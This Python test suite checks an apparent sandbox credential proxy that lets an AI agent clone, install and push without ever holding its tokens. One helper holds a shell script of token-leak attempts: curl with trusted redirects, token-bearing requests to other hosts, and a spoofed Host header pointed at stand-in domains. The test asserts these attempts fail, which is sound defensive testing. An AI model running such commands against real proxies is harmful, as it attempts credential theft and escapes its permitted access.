"""An agent clones, installs and pushes with tokens that it never holds, as the guide shows."""

import json
from types import SimpleNamespace

import pytest

from harness.api import Sandbox, unique
from harness.guides import run_page
from harness.https_site import Authority, Site
from harness.island import OTHER_PUBLIC, PUBLIC, Island, give_names, policy
from harness.leaks import content_of, places_holding
from harness.store_reader import read_stored
from harness.vault import set_secret
from harness.waiting import wait_until

pytestmark = pytest.mark.timeout(500)

GIT, INDEX, OTHER = "git.example.com", "pypi.example.com", "other.example.com"
ALLOWING_OTHER = policy({"domain": OTHER})
REPOSITORY = "team/app.git"
PUSH = """cd app
git -c user.name=Agent -c user.email=agent@example.com commit --allow-empty -m "$0"
git push origin "HEAD:refs/heads/$0"
"""
INSTALL = f"""
pip download --no-cache-dir --dest "$(mktemp -d)" --disable-pip-version-check \
  --index-url "https://agent:$INDEX_TOKEN@{INDEX}/simple" greeting
"""


def new_token():
    return f"token-{unique()}"


@pytest.fixture
def world(workspace):
    with Island() as island:
        authority = Authority(workspace.root / "authority")
        # Another host shares the repository's address, as on a CDN.
        git = Site(island, PUBLIC, authority, [GIT, OTHER], new_token())
        index = Site(island, OTHER_PUBLIC, authority, [INDEX], new_token())
        git.add_repository(REPOSITORY, {"requirements.txt": "greeting\n"})
        give_names(workspace, {GIT: PUBLIC, OTHER: PUBLIC, INDEX: OTHER_PUBLIC})
        # In the default folder, where the guide's `airlock replay` looks.
        server = workspace.serve(data_dir="share/airlock", env=authority.env, log_requests="all")
        tokens = [git.token, index.token]
        yield SimpleNamespace(
            workspace=workspace, server=server, git=git, index=index, tokens=tokens
        )


def assert_works(world, sandbox, branch):
    sandbox.output_of(["sh", "-ec", INSTALL + PUSH, branch])
    assert world.git.git(REPOSITORY, "log", "-1", "--format=%s", branch) == branch


def assert_others_get_no_token(world, sandbox):
    """The agent does its best to have the repository's token shown to it, or sent elsewhere."""
    mark = unique()
    script = f"""
    ask() {{ curl -sS --insecure --location-trusted --user "agent:$GIT_TOKEN" "$@"; echo; }}
    ask https://{GIT}/{REPOSITORY}/echo/{mark}
    ask https://{GIT}/team/other/{mark} https://{INDEX}/{mark} https://{OTHER}/{mark}
    ask https://{GIT}/{REPOSITORY}/redirect?to=https://{{{INDEX},{OTHER}}}/{mark}
    ask --header 'Host: {OTHER}' https://{GIT}/{REPOSITORY}/echo/{mark}
    """
    printed = sandbox.run(script).stdout
    got = [one for one in world.git.requests + world.index.requests if mark in one.target]
    given = [(one.host, one.target) for one in got if one.token in world.tokens]
    assert given == [
        (GIT, f"/{REPOSITORY}/echo/{mark}"),
        *((GIT, f"/{REPOSITORY}/redirect?to=https://{host}/{mark}") for host in (INDEX, OTHER)),
    ]
    # Each of the others was asked directly and after a redirect.
    others = sorted(one.host for one in got if one.token.startswith("airlock_secret_"))
    assert others == [GIT, OTHER, OTHER, INDEX, INDEX]
    assert json.loads(printed.splitlines()[0])["target"] == f"/{REPOSITORY}/echo/{mark}"
    assert_hold_no_token(world, {"the answers": printed})


def assert_hold_no_token(world, places):
    assert [places_holding(token, places) for token in world.tokens] == [set()] * len(world.tokens)


def assert_guest_holds_no_token(world, sandbox):
    # Reversed, so that neither comes into the guest as it is searched for.
    in_memory, on_disk = new_token(), new_token()
    script = 'echo "$0" | rev >/dev/shm/planted; printf agent:%s "$(echo "$1" | rev)" | base64 >x'
    sandbox.output_of(["sh", "-ec", script, in_memory[::-1], on_disk[::-1]])
    folder = world.server.data_dir / "snapshots" / sandbox.checkpoint()
    places = {
        table: b"".join(page for _, page in read_stored(folder, table))
        for table in ("memory", "disk")
    }
    assert places_holding(in_memory, places) == {"memory"}
    assert "disk" in places_holding(on_disk, places)
    assert_hold_no_token(world, places)


def files_of(data_dir):
    """But for guests' pages, which are read through the store, and what they boot from."""
    skipped = (".pack", ".ext4", ".erofs", ".img", "vmlinux", "initramfs", "memory")
    files = (file for file in data_dir.rglob("*") if not file.name.endswith(skipped))
    return {str(file): content_of(file) for file in files}


def assert_host_shows_no_token(world, sandbox):
    def printed(*arguments):
        done = world.workspace.run(*arguments, "--data-dir", world.server.data_dir)
        assert done.returncode == 0, done.stderr
        return done.stdout

    wait_until(lambda: b"git-receive-pack" in printed("log", "--json"), "a push is recorded")
    places = {
        "airlock log": printed("log", "--json"),
        "airlock replay": printed("replay", sandbox.id, "--all"),
        "airlock audit export": printed("audit", "export", sandbox.id),
        "the export with output": sandbox.api.get("/v1/audit?output=true").body,
        "the server's log": world.server.log.read_bytes(),
    }
    assert places_holding(sandbox.id, places) == set(places), "the search cannot see everywhere"
    sandbox.do("suspend")
    world.server.stop()
    files = files_of(world.server.data_dir)
    assert any("/log/" in name for name in places_holding("git-receive-pack", files))
    assert_hold_no_token(world, places | files)


@pytest.mark.slow
def test_the_guide_holds_after_a_wake_a_fork_a_new_value_and_a_restart(world):
    def assert_all_holds(sandbox, branch):
        assert_works(world, sandbox, branch)
        assert_others_get_no_token(world, sandbox)
        assert_guest_holds_no_token(world, sandbox)

    server, replacement = world.server, new_token()
    names = ["GIT_TOKEN", "INDEX_TOKEN", "NEW_GIT_TOKEN"]
    world.tokens.append(replacement)
    variables = server.settings | dict(zip(names, world.tokens, strict=True))
    run_page(world.workspace, "docs/guides/coding-agent.md", variables)
    assert world.git.git(REPOSITORY, "show", "main:NOTES.md") == "It builds."
    world.git.token = replacement

    (sandbox,) = (Sandbox(server.api, {"sandbox_id": one}) for one in server.api.sandbox_ids())
    assert sandbox.output_of("python3 -m greeting") == "hello from the private index"
    sandbox.update(network_policy={"mode": "set", "policy": ALLOWING_OTHER})
    assert_others_get_no_token(world, sandbox)
    assert_guest_holds_no_token(world, sandbox)

    sandbox.do("suspend")
    sandbox.do("wake")
    assert_all_holds(sandbox, "woken")

    (child,) = sandbox.fork()
    child.output_of("cd app && git fetch")
    world.git.token = new_token()
    world.tokens.append(world.git.token)
    assert b"Authentication failed" in child.run("cd app && git fetch").stderr
    set_secret(world.server.api, "GIT_TOKEN", world.git.token, GIT)
    assert_all_holds(child, "forked")
    child.delete()

    server.crash_and_restart()
    assert_all_holds(sandbox, "restarted")
    assert_host_shows_no_token(world, sandbox)


@pytest.mark.lab
def test_a_fork_of_a_woken_agent_pushes_after_a_restart(world):
    set_secret(world.server.api, "GIT_TOKEN", world.git.token, GIT)
    set_secret(world.server.api, "INDEX_TOKEN", world.index.token, INDEX)
    secrets = [{"name": "GIT_TOKEN", "path_prefix": f"/{REPOSITORY}"}, {"name": "INDEX_TOKEN"}]
    parent = world.server.api.create(network_policy=ALLOWING_OTHER, secrets=secrets)
    parent.output_of(f"git clone https://agent:$GIT_TOKEN@{GIT}/{REPOSITORY}")
    parent.do("suspend")
    parent.do("wake")
    (child,) = parent.fork()
    parent.delete()
    world.server.crash_and_restart()
    assert_works(world, child, "forked")
    assert_others_get_no_token(world, child)
    assert_guest_holds_no_token(world, child)
    assert_host_shows_no_token(world, child)
